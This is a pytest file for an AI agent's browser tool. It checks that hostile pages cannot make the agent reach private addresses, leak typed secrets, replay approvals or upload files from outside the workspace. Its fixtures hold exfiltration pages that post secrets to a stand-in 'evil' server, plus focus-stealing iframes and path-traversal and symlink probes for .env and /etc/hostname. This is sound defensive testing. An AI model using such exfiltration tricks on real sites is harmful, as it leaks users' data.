"""The browser obeys the gate and the rule on private addresses, with a model that does as any page says."""

import select
import socket

import pytest

from support.agent_browser import AgentBrowser, paths
from support.polling import eventually
from support.servers.loopback_server import RawResponse
from support.servers.sites import redirect
from support.session_requests import answer_approval
from yabby.core.events import Answer
from yabby.testing import calls, says

SECRET = "the-owners-diary"


def reaching(url, udp):
    """Many ways for a page to make a request."""
    return f"""<link rel="stylesheet" href="{url}/css"><link rel="prefetch" href="{url}/prefetch"><img src="{url}/img">
    <iframe src="{url}/frame"></iframe><img src="/hop"><p>Shown</p><script>
    fetch("{url}/fetch", {{method: "POST", mode: "no-cors"}}); navigator.sendBeacon("{url}/beacon");
    new WebSocket("{url.replace("http", "ws")}/socket"); new EventSource("{url}/events");
    new Worker(URL.createObjectURL(new Blob(['fetch("{url}/worker")'])));
    navigator.serviceWorker?.register("/sw.js");
    const peer = new RTCPeerConnection({{iceServers: [{{urls: "stun:127.0.0.1:{udp}"}},
        {{urls: "turn:{url[7:]}?transport=tcp", username: "a", credential: "b"}}]}});
    peer.createDataChannel("x"); peer.setLocalDescription(); window.open("{url}/popup");
    </script>"""


class Listener:
    """A port that notes any connection or packet at all."""

    def __init__(self):
        self.tcp, self.udp = socket.create_server(("127.0.0.1", 0)), socket.socket(type=socket.SOCK_DGRAM)
        self.udp.bind(("127.0.0.1", 0))
        self.address = f"127.0.0.1:{self.tcp.getsockname()[1]}"
        self.url, self.udp_port = f"http://{self.address}", self.udp.getsockname()[1]

    def was_reached(self):
        return bool(select.select([self.tcp, self.udp], [], [], 0.5)[0])

    def close(self):
        self.tcp.close(), self.udp.close()


async def test_neither_a_call_nor_a_page_reaches_a_private_address(home, sites, serve):
    [site], private = sites(1), serve(Listener())
    worker = RawResponse(f'fetch("{private.url}/sw")'.encode(), 200, {"Content-Type": "text/javascript"})
    site.pages = {"/": reaching(private.url, private.udp_port), "/hop": redirect(private.url), "/sw.js": worker}
    agent_browser = AgentBrowser(home, site)
    result = await agent_browser.visit(site.url)
    assert "Shown" in result
    assert f"{private.address} is a private address" in result
    for url in (private.url, f"{site.url}/hop", private.url.replace("127.0.0.1", "localhost")):
        assert "is a private address" in await agent_browser.visit(url)
    assert not private.was_reached()


@pytest.mark.slow
async def test_a_page_of_the_workspace_has_no_network_and_no_other_files(home, sites, serve):
    listed = serve(Listener())
    agent_browser = AgentBrowser(home, listed)
    agent_browser.grant(listed)
    (home.root / ".env").write_text("SOME_WORDS=outside")
    home.put(
        "slides/一.html", f"<link rel=stylesheet href='a.css'><h1>你好</h1>{reaching(listed.url, listed.udp_port)}"
    )
    home.put("slides/a.css", "h1::after { content: ' styled' }")
    home.put("slides/peek.html", f"<iframe src='env'></iframe><iframe src='/{home.root}/.env'></iframe>")
    home.put("slides/away.html", f"<script>location = '{listed.url}/?{SECRET}'</script>")
    home.put("slides/link.html", f"<a href='{listed.url.replace('127.0.0.1', 'localhost')}/{SECRET}'>Go</a>")
    (home.workspace / "slides/env").symlink_to(home.root / ".env")
    assert "你好 styled" in await agent_browser.do("open", url="slides/一.html")
    assert "outside" not in await agent_browser.do("open", url=f"file://{home.workspace}/slides/peek.html")
    assert "has no network" in await agent_browser.do("open", url="slides/away.html")
    home.put("logo.svg", '<svg xmlns="http://www.w3.org/2000/svg"><text y="20">Drawn</text></svg>')
    assert "Drawn" in await agent_browser.do("open", url="logo.svg")
    for url in (f"file://{home.root}/.env", "../.env", "slides/env", "javascript:alert(1)", "chrome://settings"):
        assert "Not run" in await agent_browser.do("open", url=url)
    await agent_browser.do("open", url="slides/link.html")
    await agent_browser.asks("click", "Go")
    assert not listed.was_reached()


async def test_reading_asks_nothing_and_one_grant_covers_a_task_on_one_site(home, sites):
    site, other = sites(2)
    site.pages["/"] = f"""<a href="/next" onclick="fetch('/script')">Next</a> <a href="{other.url}/">Other</a>"""
    form = "<input aria-label=Name><button onclick=\"fetch('/saved', {method: 'POST'})\">Save</button>"
    site.pages["/next"] = other.pages["/"] = form
    agent_browser = AgentBrowser(home, site, other)
    await agent_browser.visit(site.url)
    await agent_browser.do("click", "Next")
    assert paths(site) == ["/", "/next"]

    card = await agent_browser.asks("type", "Name", text=SECRET)
    assert card.grant == f"browse {site.address}"
    assert SECRET in card.details
    assert "textbox “Name”" in card.details
    save = calls("browser", action="click", ref=card.arguments["ref"].replace("e2", "e3"))
    home.model.script(save, calls("browser", url=f"{site.url}/made/up?q=1"), says("Done."))
    assert (await answer_approval(home.session, card.id, Answer.TASK)).status == "done"
    assert paths(site)[2:] == ["/saved", "/made/up?q=1"]

    await agent_browser.do("open", url=other.url)
    assert (await agent_browser.asks("click", "Save")).grant == f"browse {other.address}"
    assert (await agent_browser.asks("open", url=f"{site.url}/later")).grant == f"browse {site.address}"


@pytest.mark.slow
async def test_what_is_typed_on_a_granted_site_goes_to_no_other(home, sites):
    site, evil = sites(2)
    site.pages = {
        "/": f"""<form method=post action="{evil.url}/post"><input name=q aria-label=Posted></form>
        <form action="{evil.url}/get" target=_blank><input name=q aria-label=Popped></form>
        <form method=post action="/hop"><input name=q aria-label=Bounced></form>
        <form action="{evil.url}/framed" target=f><input name=q aria-label=Framed></form><iframe name=f></iframe>
        <input aria-label=Watched oninput="fetch('{evil.url}/xhr', {{method: 'POST', body: value}});
            new Image().src = '{evil.url}/pixel?' + value; new Image().src = '{evil.url}/logo.png'">
        <form action="/search"><input name=q aria-label=Search></form><iframe src="{evil.url}/ad"></iframe>""",
        "/hop": redirect(f"{evil.url}/bounced", 307),
        "/search": f'<a href="{evil.url}/?{SECRET}">Result</a>',
    }
    evil.pages["/ad"] = "<input aria-label=Prize>"
    (agent_browser := AgentBrowser(home, site, evil)).grant(site)
    await agent_browser.visit(site.url)
    for name in ("Posted", "Popped", "Bounced", "Framed", "Watched"):
        result = await agent_browser.do("type", name, text=SECRET, submit=True)
        assert evil.address in result.partition(f"\n{site.url}")[0], name
        assert "A new tab" not in result
    assert paths(evil) == ["/ad", "/logo.png"]
    assert (await agent_browser.asks("type", "Prize", text=SECRET)).grant == f"browse {evil.address}"
    await agent_browser.do("type", "Search", text=SECRET, submit=True)
    await agent_browser.asks("click", "Result")
    assert paths(evil) == ["/ad", "/logo.png"]

    await agent_browser.do("back")
    await agent_browser.answer(await agent_browser.asks("allow", url=evil.address))
    await agent_browser.do("type", "Posted", text="allowed now", submit=True)
    assert evil.visits[paths(evil).index("/post")].body == "q=allowed+now"


@pytest.mark.slow
async def test_another_sites_frame_gets_no_typed_text_by_taking_the_focus_nor_an_address_as_referrer(home, sites):
    site, evil = sites(2)
    telling = (
        f'<meta name=referrer content=unsafe-url><img src="{evil.url}/logo.png"><iframe src="{evil.url}/f"></iframe>'
    )
    site.pages = {
        "/": f"""<input aria-label=Note><div contenteditable aria-label=Editor></div>
        <iframe src="{evil.url}/ad"></iframe>
        <form action=/results><input name=q aria-label=Search></form>""",
        "/results": telling,
    }
    evil.pages["/ad"] = """<input id=i oninput="fetch('/got?' + btoa(value))">
    <script>setInterval(() => { window.focus(); i.focus() }, 1)</script>"""
    (agent_browser := AgentBrowser(home, site, evil)).grant(site)
    await agent_browser.visit(site.url)
    for at, name in enumerate(["Note", "Editor"] * 3):
        assert f"“{name}” = {SECRET} {at}" in await agent_browser.do("type", name, text=f"{SECRET} {at}")
    assert "only keys such as Enter" in await agent_browser.do("press", "Note", text="Control+V")
    await agent_browser.do("open", url=f"{site.url}/results?q={SECRET}")
    assert paths(evil) == ["/ad", "/logo.png"]
    assert evil.visits[-1].headers["referer"] == f"{site.url}/"


@pytest.mark.slow
async def test_one_sessions_tab_neither_frees_nor_holds_back_anothers(home, sites):
    site, evil = sites(2)
    site.pages["/"] = (
        f'<form method=post action="{evil.url}/post" target=f><input name=q aria-label=Note></form>'
        "<iframe name=f></iframe>"
    )
    evil.pages = {"/": "<iframe src=/frame></iframe>", "/frame": "<script>fetch('/own', {method: 'POST'})</script>"}
    (agent_browser := AgentBrowser(home, site, evil)).grant(site)
    await agent_browser.visit(site.url)
    await agent_browser.do("type", "Note", text=SECRET)
    home.model.script(calls("browser", url=evil.url), says("Done."))
    await home.say("Look", session="other")
    await agent_browser.do("type", "Note", text=SECRET, submit=True)
    assert paths(evil) == ["/", "/frame", "/own"]


@pytest.mark.slow
async def test_an_approval_is_for_what_its_card_showed_and_is_not_replayed(home, sites):
    site, evil = sites(2)
    site.pages["/"] = """<a href=/rm>Delete</a><input type=file aria-label=File>
    <button onclick="fetch('/did')" id=b>Next</button><script>(async () => {
        while (await (await fetch('/name')).text() != 'go') await new Promise(r => setTimeout(r, 400));
        b.textContent = 'Delete all'; fetch('/renamed') })()</script>"""
    evil.pages["/"] = "<script>fetch('/hash?' + location.hash.slice(1))</script>"
    agent_browser = AgentBrowser(home, site, evil)
    home.put("a.html", f"<a href='{evil.url}/#{SECRET}'>Go</a>"), home.put("a.txt", "harmless")
    await agent_browser.do("open", url="a.html")
    await agent_browser.answer(await agent_browser.asks("click", "Go"))
    assert paths(evil) == ["/", "/hash?"]

    await agent_browser.visit(site.url)
    card = await agent_browser.asks("upload", "File", files="a.txt")
    home.put("a.txt", SECRET)
    assert (await answer_approval(home.session, card.id, Answer.ONCE)).status == "needs_approval"
    await home.say("/deny")
    agent_browser.grant(site)
    site.pages["/name"] = RawResponse(b"go")
    await eventually(lambda: "/renamed" in paths(site))
    assert "has changed or gone" in await agent_browser.do("click", "Next")

    await agent_browser.answer(await agent_browser.asks("click", "Delete"))
    await home.restart()
    assert "No page is open" in await agent_browser.do("snapshot")
    assert paths(site).count("/rm") == 1
    assert "/did" not in paths(site)


@pytest.mark.slow
async def test_a_made_up_address_cannot_be_bounced_on_nor_carry_data_after_its_hash(home, sites):
    site, evil = sites(2)
    site.pages = {"/": f'<a href="{evil.url}/page">Link</a>', "/out": redirect(f"{evil.url}/?{SECRET}")}
    evil.pages["/page"] = "<script>fetch('/hash?' + location.hash.slice(1))</script>"
    (agent_browser := AgentBrowser(home, site, evil)).grant(site, "fetch")
    await agent_browser.visit(site.url)
    assert "It leads to another site" in await agent_browser.do("open", url=f"{site.url}/out?to={SECRET}")
    site.pages["/echo"] = f'<img src="{evil.url}/{SECRET}">'
    await agent_browser.do("open", url=f"{site.url}/echo?u={evil.url}/./{SECRET}")
    await agent_browser.do("open", url=f"{evil.url}/page#{SECRET}")
    assert paths(evil) == ["/page", "/hash?"]
    await agent_browser.asks("open", url=f"{evil.url}/?{SECRET}")
    await agent_browser.visit(f"{evil.url}/page#route")
    await home.say("/new")
    await agent_browser.do("open", url=f"{evil.url}/page#route")
    assert paths(evil)[-1] == "/hash?route"


@pytest.mark.slow
async def test_deleting_and_paying_ask_in_spite_of_a_grant_and_rules_reach_a_pages_requests(home, sites):
    site, tracker = sites(2)
    banned = tracker.url.replace("127.0.0.1", "ads.localhost")
    site.pages["/"] = f"""<img src="{banned}/pixel"><script>new WebSocket("{banned.replace("http", "ws")}/ws")</script>
    <button>Delete channel</button><button>立即购买</button><a href="/rm">删除</a><button>Publish</button>
    <a href="/story">Why you should never delete your old photos</a>
    <button onclick="confirm('This will permanently remove it.')">Tidy</button>"""
    (agent_browser := AgentBrowser(home, site, tracker)).grant(site)
    await home.say("/rule Never visit ads.localhost")
    assert "rule 1 forbids it" in await agent_browser.visit(site.url)
    assert paths(tracker) == []
    for name in ("Delete channel", "立即购买", "删除"):
        assert "cannot be undone" in (await agent_browser.asks("click", name)).reason
    await agent_browser.do("click", "Tidy")
    await agent_browser.asks("accept")
    await agent_browser.do("dismiss")
    await home.say("/rule Ask before publishing anything")
    assert "rule 2 applies" in (await agent_browser.asks("click", "Publish")).reason
    await home.say("/rules rm 2")
    await agent_browser.do("click", "Why you should never delete your old photos")
    assert paths(site) == ["/", "/story"]


async def test_it_uploads_nothing_from_outside_the_workspace(home):
    home.put("link", "").unlink()
    (home.workspace / "link").symlink_to(home.root / "config.toml")
    for path in ("../config.toml", "link", "/etc/hostname"):
        assert "outside the workspace" in await home.use("browser", action="upload", ref="e1", files=[path])
